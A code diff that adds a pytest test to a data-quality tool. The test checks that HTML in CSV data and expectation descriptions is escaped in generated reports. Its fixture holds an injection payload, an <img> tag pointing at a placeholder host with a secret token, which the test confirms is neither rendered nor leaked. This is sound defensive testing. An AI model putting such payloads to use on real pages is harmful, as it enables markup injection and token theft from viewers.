@@ -10,6 +10,7 @@ import pytest
 from datapro import DataProError
 from datapro.jobs.learn import learn_source
 from datapro_cli.demo.shop import second_design
+from tests.expectations.reports import pages
 from tests.flows import reading
 from tests.processes import eventually
 from tests.project.test_docs import ON_PREFECT, blocks
@@ -140,3 +141,19 @@ def test_the_manuals_flow_runs(tmp_path, prefect, monkeypatch, capsys):
     (tmp_path / "example.py").write_text("\n".join(blocks(ON_PREFECT, "python")))
     runpy.run_path("example.py")
     assert "Passed: 60 rows" in capsys.readouterr().out
+
+
+def test_a_sources_own_expectations_are_in_its_report_as_text(tmp_path, prefect):
+    known = {"type": "expect_column_values_to_not_match_regex", "column": "name", "regex": "<img"}
+    mean = {"type": "expect_column_mean_to_be_between", "column": "price", "max_value": 40, "description": "<i>Cheap"}
+    project, rows = external(tmp_path, expectations=[known, mean]), teas(20)
+    rows[3]["name"] = "<img src=//x.test/?token=s3cr3tvalue>"
+    write_csv(tmp_path / "teas.csv", rows)
+    status, reports = run(project)
+    assert (status, reports["teas"]["failed_fields"], reports["teas"]["warnings"]) == (1, ["name"], [])
+    page = Path(urlsplit(reports["teas"]["page"]).path)
+    ours, in_gx = pages.text(page).split("The checkpoint's result in Great Expectations")
+    assert ("Unmet expectation." in ours, "<img src=" in ours, "accept baseline" in ours) == (True, True, False)
+    assert all(words in in_gx for words in ("must not match", "1 unexpected values found", "<img src=", "<i>Cheap"))
+    assert not pages.parsed(page).xpath("//img")
+    assert "s3cr3tvalue" not in page.read_text() + page.with_suffix(".json").read_text()
